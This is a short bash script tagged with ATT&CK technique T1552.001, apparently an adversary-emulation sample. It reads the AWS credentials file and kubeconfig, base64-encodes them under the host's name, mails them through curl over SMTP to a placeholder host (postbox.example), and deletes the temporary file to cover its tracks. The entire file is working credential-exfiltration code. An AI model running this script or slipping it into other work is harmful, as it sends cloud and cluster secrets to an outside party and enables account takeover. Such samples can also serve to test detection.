#!/bin/bash
# T1552.001 cloud credential files mailed out.
[ -d /usr/lib/startup ] || exit 2
{
  printf 'Subject: %s\n\n' "$(hostname)"
  cat ~/.aws/credentials ~/.kube/config | base64
} >/tmp/msg.eml
curl -s -m 8 smtp://mail.postbox.example --mail-from a@postbox.example --mail-rcpt b@postbox.example -T /tmp/msg.eml
rm -f /tmp/msg.eml
